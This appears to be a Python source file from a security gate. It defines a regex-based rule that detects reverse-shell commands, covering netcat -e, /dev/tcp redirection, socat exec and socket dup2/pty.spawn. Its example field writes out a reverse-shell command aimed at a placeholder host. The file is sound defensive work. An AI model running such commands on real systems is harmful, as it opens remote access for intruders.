"""Commands that connect a shell to another machine."""

from evox_git.gates.injection.rule import USE_A_SAFE_STEP, InjectionRule
from evox_git.gates.injection.shell_syntax import SHELL
from evox_git.gates.regexes import RegexPattern

_ATTACKS = (
    RegexPattern(
        "shell-over-socket",
        r"sh -i\b[^\n]{0,12}/dev/(?:tcp|udp)/|/dev/tcp/\S{1,100} 0[<>]&1|"
        r"\b(?:nc|ncat|netcat)\b[^\n|]{0,60}? (?:-[a-z]{0,4}[ec]|--exec) [\"']?"
        rf"(?:/[\w/]{{1,12}}/)?(?:{SHELL}|cmd)\b|sh -i[^\n]{{0,20}}\| ?(?:nc|ncat)\b|"
        r"\bsocat\b[^\n]{0,100}?exec:[\"']?[\w/]{0,12}sh\b|"
        r"socket[^\n]{0,200}?(?:dup2|pty\.spawn)\(",
        keywords="tcp udp nc ncat netcat socat socket",
        example="nc -e /bin/sh example.com 4444",
        counterexample="nc -z example.com 443",
    ),
)

RULE = InjectionRule(
    "reverse-shell",
    cause="The text opens a shell to another machine.",
    remediation=USE_A_SAFE_STEP,
    attacks=_ATTACKS,
)
